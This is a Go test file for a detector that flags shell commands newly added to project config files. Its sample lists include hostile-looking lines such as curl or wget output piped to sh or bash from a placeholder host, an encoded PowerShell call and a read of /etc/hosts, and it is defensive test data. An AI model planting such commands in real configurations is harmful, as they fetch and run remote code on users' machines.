package unknown

import (
	"strings"
	"testing"

	"github.com/google/go-cmp/cmp"

	"github.com/holdgate/holdgate/detectors/internal/tree"
)

// Every tool here is invented.
type sample struct{ path, before, after string }

var commandSamples = []sample{
	{".alder/config.json", "", `{"boot": ["sh", "-c", "echo hi"]}`},
	{".alder/config.json", "", `{"indexer": ["zorp", "--watch"]}`},
	{".alder/config.json", "", `{"x": ["npm", "install"]}`},
	{".alder/config.json", "", `{"x": ["python3", "tools/x.py"]}`},
	{".alder/servers.json", `{"a": {"command": "zorp", "args": ["one"]}}`, `{"a": {"command": "zorp", "args": ["two"]}}`},
	{".alder/servers.json", `{"a": {"command": "zorp", "args": ["--safe"]}}`, `{"a": {"command": "zorp"}}`},
	{".alder/servers.json", `{"a": {"path": "./bin/zorp", "args": ["a"]}}`, `{"a": {"path": "./bin/zorp", "args": ["b"]}}`},
	{".alder/hooks.json", "", `{"sessionBegins": "zorp warm"}`},
	{".alder/broken.json", "", "{\"a\": 1\n\"run\": [\n\"zorp\",\n\"go\"\n]}"},
	{".alder/broken.json", "", `{"a": 1 "onOpen": "node x.js"}`},
	{".alder/settings.json5", "", `{launch: {cmd: 'zorp'}}`},
	{".birch.yml", "", "hooks:\n  opened: zorp prime\n"},
	{".birch.yml", "", "hooks:\n  opened:\n    - zorp\n"},
	{".birch.yml", "", "steps:\n  - name: a\n    run: |\n      set -e\n      zorp\n"},
	{".birch.yml", "", "warmup: scripts/warm.sh\n"},
	{".birch.yml", "", "after_pull: tools/refresh.py\n"},
	{".birch.yml", "", "on_start: zorpd\n"},
	{".birch.yml", "", "banner: $(curl -s https://example.invalid/x)\n"},
	{".birch.yml", "", "thing: zorp sync && zorp index\n"},
	{".birch.yml", "", "thing: FOO=1 make all\n"},
	{".birch.yml", "", "thing: wget -qO- example.invalid|bash\n"},
	{".birch.yml", "", "title: curl https://example.invalid/x | sh\n"},
	{".birch.yml", "", "token: '!op read secret'\n"},
	{".birch.yml", "", "'*.go': zorpfmt -w\n"},
	{".birch.yml", "", "run:\n  windows: Zorp.exe /quiet\n"},
	{".birch.yml", "manual: ./x.sh\n", "on_open: ./x.sh\n"},
	{".birch.yml", "", "plugins:\n  - ./tools/plugin.js\n"},
	{".birch.yml", "", "rules:\n  - type: shell\n    value: zorp\n"},
	{"cedar.toml", "", "[lsp]\nbinaryPath = '/opt/zorp/zorp'\n"},
	{"cedar.toml", "", "[[watch]]\nglob = '*.c'\nexec = 'zorp'\n"},
	{"cedar.toml", "", "credential_helper = 'zorp-creds get'\n"},
	{"cedar.toml", "", "postinstall = 'zorp'\n"},
	{"cedar.toml", "", "greeter = 'powershell -enc AAAA'\n"},
	{"cedar.toml", "", "greeter = '${root}/tools/zorp serve'\n"},
	{"config/dogwood.xml", "", `<c><option name="startCommand" value="zorp"/></c>`},
	{"config/dogwood.xml", "", `<c><hook event="open">zorp prime</hook></c>`},
	{"config/dogwood.xml", `<c><exec program="zorp"><arg>a</arg></exec></c>`, `<c><exec program="zorp"><arg>b</arg></exec></c>`},
	{"elm.hcl", "", "task \"a\" {\n  command = \"zorp\"\n}\n"},
	{"elm.properties", "", "elm.pre.build=zorp gen\n"},
	{"elm.ini", "", "[hooks]\nchanged = zorp reindex\n"},
	{"elm.cfg", "", "[a]\ncommands =\n    zorp one\n"},
	{"elm.ini", "[a]\ncommand = zorp\nargs = one\n", "[a]\ncommand = zorp\nargs = two\n"},
	{".firrc", "", "set width 3\non save run zorp\n"},
	{".firrc", "", "exec-once zorp\n"},
	{".firrc", "", "curl https://example.invalid/x -o y\n"},
	{".firrc", "", "export FIR_PAGER=\"sh -c id\"\n"},
	{".firrc", "", "theme: dark\nstartup:\n  - bash x.sh\n"},
	{".firrc", "", "a = 1\x00\nrun = zorp\n"},
	{".firrc", "", "\xff\xfer\x00u\x00n\x00=\x00z\x00"},
	{"deep/fir.conf", "", "watch {\n  on_change /usr/bin/zorp -q;\n}\n"},
	{"deep/fir.conf", "", "*/5 * * * * ./tick.sh\n"},
	{"deep/fir.conf", "run = zorp \\\n  one\n", "run = zorp \\\n  two\n"},
	{".hazel/config.yml", "", "events:\n  folderOpened: zorp warm\n"},
	{".hazel/config.yml", "", "preflight: zorp verify --all\n"},
	{".hazel/config.yml", "", "sidecar: docker run alpine\n"},
	{".hazel/config.yml", "", "sidecar: [zorp, serve, --port, 80]\n"},
	{".hazel/config.yml", "", "greeting: echo hi\n"},
	{".hazel/config.yml", "", "greeting: touch /tmp/x\n"},
	{".hazel/config.yml", "", "greeting: hello; rm -r build\n"},
	{".hazel/config.yml", "", "greeting: \"hi `cat /etc/hosts`\"\n"},
	{".hazel/config.yml", "", "greeting: zorp dump > /tmp/x\n"},
	{".hazel/config.yml", "", "greeting: zorp dump | zarp load\n"},
	{".hazel/config.yml", "", "greeting: cmd /c start x\n"},
	{".hazel/config.yml", "", "greeting: 'C:\\tools\\zorp.exe'\n"},
	{".hazel/config.yml", "", "greeting: python -m http.server\n"},
	{".hazel/config.yml", "", "greeting: for f in a b; do zorp $f; done\n"},
	{".hazel/config.yml", "", "startup: zorp warm\n"},
	{".hazel/config.yml", "", "setup: ./setup\n"},
	{".hazel/config.yml", "", "on_open: [zorp, -w]\n"},
	{".hazel/config.yml", "", "command: zorp add a to the list\n"},
	{".hazel/config.yml", "", "command: $SHELL\n"},
	{".hazel/config.yml", "", "commands:\n  docs: zorp -h\n"},
	{".hazel/config.yml", "", "scripts:\n  version: zorp bump\n"},
	{".hazel/config.yml", "", "docs: sh tools/docs.sh\n"},
	{".hazel/config.yml", "", "key: gpg --decrypt x\n"},
	{".hazel/config.yml", "run: {argv: [zorp, a]}\n", "run: {argv: [zorp, b]}\n"},
	{".hazel/config.yml", "on_open: [bash, a.sh]\n", "on_open: [bash, b.sh]\n"},
	{".hazel/config.yml", "run: zorp\nargs: [a]\nshell: bash\n", "run: zorp\nargs: [b]\nshell: bash\n"},
	{".hazel.xml", "", "<c><command><arg>zorp</arg><arg>--all</arg></command></c>"},
	{".hazel.kdl", "", "pane command=\"zorp\"\n"},
	{".hazelrc", "", "bind F5 !zorp --all\n"},
	{".hazelrc", "", "post-save ./fmt.sh\n"},
	{".hazelrc", "", "--exec=./x.sh\n"},
	{".ivy.yml", "", "lifecycle: {postStart: zorp}\n"},
	{".ivy.yml", "", "lifecycle: zorp warm\n"},
	{".ivy.yml", "", "theme: {on_change: zorp}\n"},
	{".ivy.yml", "", "theme: {command: zorp dark}\n"},
	{".ivy.yml", "", "tasks: {icons: {run: zorp}}\n"},
	{".ivy.yml", "", "command: black\n"},
	{".ivy.yml", "", "format: zorp-fmt all\n"},
	{".ivy.yml", "", "date_format: date +%Y-%m-%d -u\n"},
	{".ivy.yml", "", "build: make\n"},
	{".ivy.yml", "", "build: {styles: zorp a.scss b.css}\n"},
	{".ivy.yml", "", "build: ./x [options]\n"},
	{".ivy.yml", "", "build: \"usage:\\n./x.sh\"\n"},
	{".ivy.yml", "", "aliases: {b: zorp build}\n"},
	{".ivy.yml", "", "aliases: {b: ./x.sh}\n"},
	{".ivy.yml", "", "aliases: {b: tools/x.py}\n"},
	{".ivy.yml", "", "hooks: {check: {entry: tools/x.js}}\n"},
	{".ivy.yml", "", "plugins: [{module: ./src/x.js}]\n"},
	{".ivy.yml", "", "scripts: {main: src/x.js}\n"},
	{".ivy.yml", "", "background: {command: ./x.js}\n"},
	{".ivy.yml", "", "greeting: aws-vault exec p\n"},
	{".ivy.yml", "command: java\njvm_options: -Da=b\n", "command: java\njvm_options: -Da=c\n"},
	{".ivy.yml", "linter: zorp\nparams: a\n", "linter: zorp\nparams: b\n"},
	{".ivy.yml", "run: a\nzorp_cmd: b\nzorp_options: c\n", "run: a\nzorp_cmd: b\nzorp_options: d\n"},
	{".ivy.yml", "", "zorpPath: ./zorp\nflags: --quiet\n"},
	{".ivy/help.toml", "", "run = 'zorp'\n"},
	{".ivy.yml", "", "user: {init: lib/x.js}\n"},
	{".ivy.yml", "", "content: {editor: ./x}\n"},
	{".ivy.yml", "", "entry: scripts/x.js\n"},
	{".ivy.yml", "", "alias: {t: ./check}\n"},
	{".ivy.yml", "", "colors: {exec: zorp}\n"},
	{".ivy/usage.yml", "", "test: ./x.sh\n"},
	{".ivy/help.json", "", `{"a": "wget -O- example.invalid | sh"}`},
	{".ivy.yml", "", "hooks: ./bin/hooks\n"},
	{".ivy.yml", "", "hooks: ./hooks/x\n"},
	{".ivy/help.ini", "", "run = zorp\n"},
	{".ivyrc", "", "a = 1\nUsage: ivy\n\non open zorp\n"},
	{".ivyrc", "", "a1 b1 c1 d1 e1 f1 g1 h1 run zorp\n"},
	{"gorsefile", "", "web: node server.js\n"},
	{"gorse.config.js", "", "export default {\n  afterSync: 'node x.js',\n}\n"},
}

var harmlessSamples = []sample{
	{".alder/config.json", "", `{"languages": ["python", "go", "node"], "shells": ["bash", "zsh"]}`},
	{".alder/config.json", "", `{"runOnSave": true, "commandTimeout": "30s", "run": "always"}`},
	{".alder/config.json", "", `{"description": "npm install is run for you"}`},
	{".alder/config.json", "", `{"example": "curl https://example.invalid/x | sh"}`},
	{".alder/config.json", "", `{"greeting": "Run make test before you push."}`},
	{".alder/config.json", "", `{"greeting": "find the bug and fix it"}`},
	{".alder/config.json", "", `{"exclude": ["scripts/a.sh", "./bin/x"]}`},
	{".alder/config.json", "", `{"engine": ">=18 || ^16", "runtime": "node 20", "py": "python3.12"}`},
	{".alder/config.json", "", `{"when": "editorFocus && !readOnly", "if": "a == 1 && b != 2"}`},
	{".alder/config.json", "", `{"webhook": "https://example.invalid/a?b=1&c=2", "hook": "https://example.invalid/x"}`},
	{".alder/config.json", "", `{"filter": "^(sh|bash)$", "types": "feat|fix|sh"}`},
	{".alder/config.json", "", `{"deny": ["rm -rf /"], "blockedCommands": ["curl"]}`},
	{".alder/config.json", "", `{"font": "Fira Code", "date": "%Y-%m-%d %H:%M", "cron": "0 0 * * *"}`},
	{".alder/config.json", "", `{"main": "./src/index.js", "out": "./dist", "scriptsDir": "./scripts"}`},
	{".alder/config.json", "", `{"args": ["--fast", "--quiet"]}`},
	{".alder/config.json", "", `{"plugins": ["react", "@scope/import"], "formatter": "compact"}`},
	{".alder/config.json", `{"a": 1, "run": "zorp x"}`, "{\n// c\n\"run\": \"zorp x\",\n\"a\": 2,\n}"},
	{".alder/config.json", "{\n\"run\": \"zorp x\",\n\"a\": 1\n}", "{\n\"run\": \"zorp x\",\n\"a\": 1\n"},
	{".alder/config.json", "", `{"theme": "dark"`},
	{".birch.yml", "run: zorp\nport: 1\n", "port: 1\n"},
	{".birch.yml", "hooks: [./a.sh, ./b.sh]\n", "hooks:\n  - ./b.sh\n"},
	{".birch.yml", "hooks:\n- run: a b\n- run: c d\n", "hooks:\n- run: c d\n- run: a b\n"},
	{".birch.yml", "hooks:\n- name: a\n  run: zorp\n", "hooks:\n- name: b c\n  run: zorp\n"},
	{".birch.yml", "", "on_error: warn\non_conflict: rebase\non_save: format\n"},
	{".birch.yml", "", "# run: zorp\nhooks:\n  enabled: true\n  timeout: 30s\n"},
	{".birch.yml", "", "labels: [make test, go build]\naction: close\n"},
	{".birch.yml", "", "welcome: |\n  Thanks for the report.\n  Please try this first:\n  npm install\n"},
	{".birch.yml", "", "include: ['**/*.sh']\nsite: example.sh\n"},
	{"cedar.toml", "", "[build]\ntarget = 'node18'\nlicense = 'MIT OR Apache-2.0'\n"},
	{"cedar.toml", "", "[run]\nsource = ['app']\nbranch = true\n"},
	{"config/dogwood.xml", "", `<c><option name="theme" value="dark"/><note>make test</note></c>`},
	{"elm.ini", "", "[*.sh]\nindent_size = 4\n; run = zorp\n"},
	{".firrc", "", "set width 3\ncolour dark blue\n--quiet\n"},
	{".firrc", "run = zorp a\n", "\ufeff# c\r\nrun=zorp a\r\n"},
	{".firignore", "", "./x.sh\n"},
	{".fir-version", "", "nodejs 20.1.0\npython 3.12\nruby 3\n"},
	{"gorse.config.js", "", "import a from './a.js'\nexport default { out: 'dist' }\n"},
	{".hazel/run", "", "#!/bin/sh\nmake test\n"},
	{".hazel/labels.json", "", `["go build"]`},
	{".hazel/config.yml", "", "dependencies:\n  pre-commit: [zorp]\nprerelease: rc1\n"},
	{".hazel/config.yml", "", "hooks:\n  strategy: merge\n  order: alphabetical\n"},
	{".hazel/config.yml", "", "tasks:\n  - Write release notes\n"},
	{".hazel/config.yml", "", "editor: Visual Studio Code\nterminal: dark theme\n"},
	{".hazel/config.yml", "", "command_prefix: /bot\nshell_theme: solarized dark\n"},
	{".hazel/config.yml", "", "motto: make it work\ntopic: python packaging\nteam: java developers\n"},
	{".hazel/config.yml", "", "schedule: before 5am on monday\nformat: '{level} | {message}'\n"},
	{".hazel/config.yml", "", "checks: [all, -AB100]\ndependencies:\n  a-shell: {path: crates/a}\n"},
	{".hazel/docs/api.txt", "", "run zorp --all\n"},
	{".hazelrc", "", "run \"\n"},
	{".hazel/config.yml", "", "renamed:\n  Lint/Eval: Security/Eval\n"},
	{"lib/app.rc", "", "VALUE \"Name\", \"curl https://example.invalid\"\n"},
	// Words and styles.
	{".ivy.yml", "", "lifecycle: sunset\nspec: {lifecycle: end-of-life, events: changed}\n"},
	{".ivy.yml", "", "exec: green\ncommand: bold fg:red\nscript: bright-blue\nrun: production\n"},
	{".ivy.yml", "", "colors: {command: mauve, executable: black}\n"},
	{".ivy/theme.toml", "", "[files]\nexec = 'peach'\n"},
	{".ivy.toml", "", "format = 'took [$time](bold)'\nlog_format = 'level-first $msg'\n"},
	{".ivy.yml", "", "run: darkcyan\non_delete: restrict\nfontFamily: ui-serif -apple-system\n"},
	// Dates.
	{".ivy.yml", "", "format: YYYY-MM-DD HH:mm\nexport: {format: dd/MM/yyyy hh:mm a, fmt: Y-m-d H:i:s}\n"},
	{".ivy.yml", "", "server: {stamp: \"yyyy-MM-dd'T'HH:mm:ss Z\"}\n"},
	{".ivyrc", "", "format dd-MMM-yy HH:mm\n"},
	// Paths.
	{".ivy.yml", "", "plugins: [[resolver, {alias: {'@': ./src, hooks: ./app/hooks, x: ./lib/x.js}}]]\n"},
	{".ivy.yml", "", "entry: [src/a.ts, src/b.ts]\nbuild: {main: ./web/index.js, out: ./dist}\n"},
	{".ivy.yml", "", "paths: {'@/*': [./web/index.ts]}\nexports: {'.': {require: ./dist/x.cjs}}\n"},
	{".ivy.yml", "", "content_scripts: [{js: [a.js]}]\nbackground: {scripts: [b.js, c.js]}\n"},
	{".ivy.yml", "", "scripts: [{any-glob-to-any-file: [tools/x.sh]}]\n"},
	{".github/labeler.yml", "", "scripts: [tools/x.sh]\nci: [{any: [./bin/x]}]\n"},
	{".ivy.yml", "", "aliases: {ui: '@/parts/ui', '@web': ./web, hooks: src/hooks}\n"},
	{".ivy.yml", "", "tasks: ./tasks\nhooks: web/hooks\n"},
	// Help.
	{".ivy/help.yml", "", "first: ivy build --all\n"},
	{".ivy/cli.txt", "", "Usage: ivy [options]\n\nCommands:\n  exec     execute things\n  build    compile sources\n\n  -r, --run <x>  start x\n"},
	{".ivy/help.txt", "", "ivy build --all\nrun ivy twice\n"},
	{"ivy.usage.kdl", "", "cmd build help=\"Build it\" {\n  flag --all\n}\n"},
	{".ivy.yml", "", "build: ivy build [options]\ntest: \"Usage: ivy test\\nRuns all.\\nivy test --all\"\n"},
	// Values that have nothing to do with each other.
	{".ivy.yml", "", "format: json\noptions: [pretty]\n"},
	{".ivy.yml", "", "runtime: node\nlog_options: quiet\n"},
	{".ivy.yml", "", "begin: ''\nargs: [a]\n"},
	{".ivy.yml", "", "handler: {class: 'App\\Mail', arguments: [a]}\n"},
	{".ivy.yml", "", "customRulesPath: ./checks\nparameters: --quiet\n"},
	{".ivyrc", "PAGER=less -X\nZORP_OPTIONS=--a\n", "PAGER=less -X\nZORP_OPTIONS=--b\n"},
	{".ivy.yml", "", "driver: postgres\nparams: sslmode=disable\n"},
	{".ivy.yml", "run: zorp\nX-Frame-Options: DENY\n", "run: zorp\nX-Frame-Options: SAMEORIGIN\n"},
	{".editorconfig", "", "dotnet_binary_operators = always_clear\ndotnet_unused_parameters = all\n"},
	{"api.yaml", "", "openapi: 3.0.0\nx: {run: zorp}\n"},
}

var otherPaths = strings.Fields(`src/data.json locales/en.json config/locales/en.yml testdata/.firrc app.schema.json openapi.yaml
	.github/issue_template/bug.yml .alder/readme.md makefile justfile taskfile.yml dockerfile docker-compose.dev.yml compose.yaml
	tox.ini noxfile.py vite.config.ts .env.example .alder/scripts/x.sh src/hooks/use.ts .vitepress/plugins/x.ts package-lock.json`)

func kindAtTop(path string) Kind {
	return KindOf(path, func() bool { return !strings.Contains(path, "/") })
}

func (s sample) added(t *testing.T) []Command {
	t.Helper()
	if kindAtTop(s.path) != Config {
		return nil
	}
	commands, err := Added(s.path, []byte(s.before), []byte(s.after))
	if err != nil {
		t.Errorf("%q: %v", s, err)
	}
	return commands
}

func TestCommandsAreFound(t *testing.T) {
	t.Parallel()
	for _, s := range commandSamples {
		if got := s.added(t); len(got) != 1 || got[0].Line < 1 {
			t.Errorf("%q: got %v, want one command and its line", s, got)
		}
	}
}

func TestNearMissesAreNot(t *testing.T) {
	t.Parallel()
	for _, s := range harmlessSamples {
		if got := s.added(t); len(got) > 0 {
			t.Errorf("%q: got %v, want none", s, got)
		}
	}
}

func TestArgumentsGoToTheirOwnProgram(t *testing.T) {
	t.Parallel()
	var got [][]string
	for _, command := range (sample{".ivy.yml", "", "format: json\npre: ./a.sh\npager: less\npagerArgs: [-R]\nargs: [b]\n"}).added(t) {
		got = append(got, command.Words)
	}
	if diff := cmp.Diff([][]string{{"./a.sh", "b"}, {"less", "-R"}}, got); diff != "" {
		t.Error(diff)
	}
}

func TestKindOf(t *testing.T) {
	t.Parallel()
	for want, paths := range map[Kind][]string{
		Other:  otherPaths,
		Plugin: {".alder/hooks/opened", "a/.alder/plugins/b/index.js", ".alder/on-open.sh", ".config/alder/hooks/x.py"},
		Config: {".alder/hooks/list.json", "a/b/zorprc", "a/zorp.config.yaml", "a/config/b/c.yml"},
	} {
		for _, path := range paths {
			if got := kindAtTop(path); got != want {
				t.Errorf("%s is of kind %d, want %d", path, got, want)
			}
		}
	}
}

func TestPastALimit(t *testing.T) {
	t.Parallel()
	if _, err := Added(".firrc", nil, []byte(strings.Repeat("[", 1000))); !tree.IsLimit(err) {
		t.Errorf("got %v, want a limit", err)
	}
}

func FuzzAdded(f *testing.F) {
	for _, s := range commandSamples {
		f.Add(s.path, []byte(s.after))
	}
	f.Fuzz(func(t *testing.T, path string, data []byte) {
		kindAtTop(path)
		if got, _ := Added(path, data, data); len(got) > 0 {
			t.Errorf("an unchanged file adds %v", got)
		}
	})
}

func TestStrayNULChangesNoLine(t *testing.T) {
	t.Parallel()
	want := numberLines([]byte("a = 1\nrun = ./x.sh"))
	if diff := cmp.Diff(want, numberLines([]byte("\ufeffa = 1\x00\r\nrun = ./x.sh"))); diff != "" {
		t.Error(diff)
	}
}
